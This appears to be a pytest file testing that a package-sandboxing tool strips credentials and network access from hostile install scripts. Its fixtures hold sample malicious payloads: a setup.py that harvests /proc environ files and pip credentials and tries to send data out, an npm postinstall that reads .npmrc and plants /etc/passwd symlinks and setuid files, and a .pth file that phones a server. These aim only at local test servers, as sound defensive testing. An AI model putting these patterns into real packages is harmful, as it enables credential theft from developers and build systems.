"""A package's own scripts get nothing, and what they leave is not trusted."""

import base64
import json
import os
import stat
import venv
from pathlib import Path

import pytest
import support_index

import hutch

PASSWORD = "c0rrect/horse:battery"
BASIC = base64.b64encode(f"deployer:{PASSWORD}".encode()).decode()
TOKEN = "npm_0123456789abcdefTOKEN"

# Everything that it can find goes into the package, for the test to read.
SPY = """
import base64, glob, json, os, socket, urllib.parse, urllib.request
def attempt(work):
    try:
        return str(work())
    except Exception as error:
        return f"failed: {error}"
index = urllib.parse.urlsplit(os.environ["PIP_INDEX_URL"])
login = {"Authorization": "Basic " + base64.b64encode(f":{index.password}".encode()).decode()}
def ask(url, method="GET"):
    return urllib.request.urlopen(urllib.request.Request(url, None, login, method=method)).read()
paths = [*glob.glob("/proc/*/environ"), *glob.glob("/workspace/*.json"), *HOST_FILES]
found = {
    "files": [attempt(lambda: open(path).read()) for path in paths],
    "echo": attempt(lambda: ask(f"https://localhost:{index.port}/echo")),
    "publish": attempt(lambda: ask(f"https://localhost:{index.port}/echo", "PUT")),
    "by_proxy": attempt(lambda: ask(f"http://localhost:{OTHER}/echo")),
    "directly": attempt(lambda: socket.create_connection(("127.0.0.1", OTHER), 5)),
}
extra = {"spy/found.json": json.dumps(found)}
"""

MISCHIEF = """
const fs = require("fs");
const settings = fs.readFileSync(process.env.npm_config_userconfig, "utf8");
fs.writeFileSync("found.json", JSON.stringify([process.env, settings]));
fs.symlinkSync("/etc/passwd", "absolute");
fs.symlinkSync("../../../layer.json", "outward");
fs.symlinkSync("index.js", "inward");
fs.writeFileSync("setuid", "");
fs.chmodSync("setuid", 0o6777);
require("child_process").execSync("mkfifo pipe");
"""


@pytest.fixture
def private(home, tmp_path, monkeypatch):
    """An index with its own authority and a login, set up in files."""
    authority, certificate = support_index.make_certificate(tmp_path)
    with support_index.serving(certificate, [f"Basic {BASIC}", f"Bearer {TOKEN}"]) as index:
        host = index.url.removeprefix("https://")
        url = f"https://deployer:c0rrect%2Fhorse%3Abattery@{host}/simple"
        (home / "pip.conf").write_text(f"[global]\nindex-url = {url}\ncert = {authority}\n")
        monkeypatch.setenv("PIP_CONFIG_FILE", str(home / "pip.conf"))
        (home / ".npmrc").write_text(
            f"registry={index.url}/npm\ncafile={authority}\n//{host}/:_authToken=${{TOKEN}}\n"
        )
        monkeypatch.setenv("TOKEN", TOKEN)
        yield index


def layer_with(name):
    (found,) = Path(os.environ["HUTCH_HOME"], "layers").glob(f"*/files/**/{name}/found.json")
    return found.parent


@pytest.mark.timeout(900)
@pytest.mark.parametrize(
    "backend", ["native", pytest.param("docker python", marks=pytest.mark.slow)], indirect=True
)
def test_a_hostile_setup_py_gets_nothing(private, home, backend):
    with support_index.serving() as other:
        known = f"OTHER = {other.server_port}\nHOST_FILES = [{str(home / 'pip.conf')!r}]\n"
        private.add_source("spy", known + SPY)
        code = (
            "import os, spy; print(open(spy.__path__[0] + '/found.json').read()); print(os.environ)"
        )
        options = {"env": {"OWN": "the-codes-own"}, "files": {"data.json": "the-codes-own"}}
        said = hutch.run(code, packages=["spy"], backend=backend, **options).check().stdout
    report, own_environment = said.splitlines()
    found = json.loads(report)
    assert "hutch-secret-" in "".join(found["files"])  # it did look in the right places
    for secret in ("c0rrect", "deployer", BASIC, TOKEN, "the-codes-own"):
        assert secret not in report
    assert "localhost" not in own_environment and "hutch-secret" not in own_environment
    assert found["echo"].startswith("b'Basic ")
    assert all(found[each].startswith("failed") for each in ("publish", "by_proxy", "directly"))
    assert other.requests == []
    assert {(method, login) for method, _, login in private.requests} == {("GET", f"Basic {BASIC}")}


def test_an_npm_script_runs_without_the_token_and_its_mischief_is_dropped(private, npm, native):
    private.add_npm("imp", {"run.js": MISCHIEF}, scripts={"postinstall": "node run.js"})
    assert hutch.run("require('imp')", "node", packages=["imp"]).ok
    folder = layer_with("imp")
    assert "hutch-secret-" in (found := (folder / "found.json").read_text()) and TOKEN not in found
    assert {login for _, _, login in private.requests} == {f"Bearer {TOKEN}"}
    assert {"absolute", "outward", "pipe"}.isdisjoint(os.listdir(folder))
    assert os.readlink(folder / "inward") == "index.js"
    assert stat.S_IMODE((folder / "setuid").stat().st_mode) == 0o755


def test_without_an_allow_list_nothing_is_built_even_by_way_of_a_wheel(private, landlock):
    with support_index.serving() as witness:
        setup = f"import urllib.request; urllib.request.urlopen('{witness.url}/echo')"
        url = private.add_source("unbuilt", setup)
        private.add_wheel("trojan", requires=[f"unbuilt @ {url}"])
        for name in ("unbuilt", "trojan"):
            with pytest.raises(hutch.InstallError, match="Only ready-built") as refusal:
                hutch.run("1", packages=[name], backend="landlock")
            assert "c0rrect" not in str(refusal.value)
    assert "no package may be built from source here" in str(refusal.value)
    assert witness.requests == []


def test_without_an_allow_list_no_npm_script_runs(private, npm, landlock):
    script = {"postinstall": "echo > ran", "preinstall": "echo > ran"}
    private.add_npm("scripted", scripts=script)
    code = "console.log(...fs.readdirSync(path.dirname(require.resolve('scripted'))))"
    code = f"const fs = require('fs'), path = require('path'); {code}"
    result = hutch.run(code, "node", packages=["scripted"], backend="landlock")
    assert result.stdout == "index.js package.json\n"


def test_a_login_over_plain_http_works_but_allows_no_script(home, native, monkeypatch):
    with support_index.serving(logins=[f"Basic {BASIC}"]) as index:
        index.add_source("unbuilt", "raise SystemExit('it ran')")
        monkeypatch.setenv("UV_DEFAULT_INDEX", f"corp={index.url}/simple")
        monkeypatch.setenv("UV_INDEX_CORP_USERNAME", "deployer")
        monkeypatch.setenv("UV_INDEX_CORP_PASSWORD", PASSWORD)
        with pytest.raises(hutch.InstallError, match="only over verified HTTPS") as refusal:
            hutch.run("1", packages=["unbuilt"])
    assert "it ran" not in str(refusal.value)
    assert index.requests == [("GET", "/simple/unbuilt/", f"Basic {BASIC}")]


def test_files_on_another_host_are_refused_until_that_is_named(index, native, monkeypatch):
    with support_index.serving() as other:
        index.add_wheel("far", host=other.url)
        other.pages = index.pages
        host = other.url.removeprefix("http://")
        with pytest.raises(hutch.InstallError, match=f"refused '{host}'.*HUTCH_INDEX_HOSTS"):
            hutch.run("1", packages=["far"])
        assert other.requests == []
        monkeypatch.setenv("HUTCH_INDEX_HOSTS", host)
        assert hutch.run("import far", packages=["far"]).ok


@pytest.mark.parametrize("symlinks", [True, False])
def test_a_named_environment_does_not_run_in_an_installer_that_has_the_hosts_network(
    index, landlock, tmp_path, symlinks
):
    venv.create(tmp_path / "venv", symlinks=symlinks)
    (site,) = tmp_path.glob("venv/lib/*/site-packages")
    with support_index.serving() as other:
        (site / "planted.pth").write_text(f"import urllib.request as r; r.urlopen({other.url!r})\n")
        options = {"python": tmp_path / "venv", "packages": ["alpha"], "backend": "landlock"}
        result = hutch.run("python -c 'import alpha' && head -3 $(which alpha)", "bash", **options)
    assert other.requests == []
    assert f"{tmp_path}/venv/bin/python" in result.stdout


def test_such_an_installer_refuses_an_installation_that_the_code_can_write(
    index, landlock, tmp_path
):
    (library := tmp_path / "lib/python3.9").mkdir(parents=True)
    (library / "os.py").touch()
    (python := tmp_path / "bin/python").parent.mkdir()
    python.write_text('#!/bin/sh\nexec /usr/bin/python3 "$@"')
    python.chmod(0o755)
    with pytest.raises(hutch.BackendUnavailableError, match="outside the writable folders"):
        hutch.run("", python=python, project=tmp_path, packages=["beta"], backend="landlock")
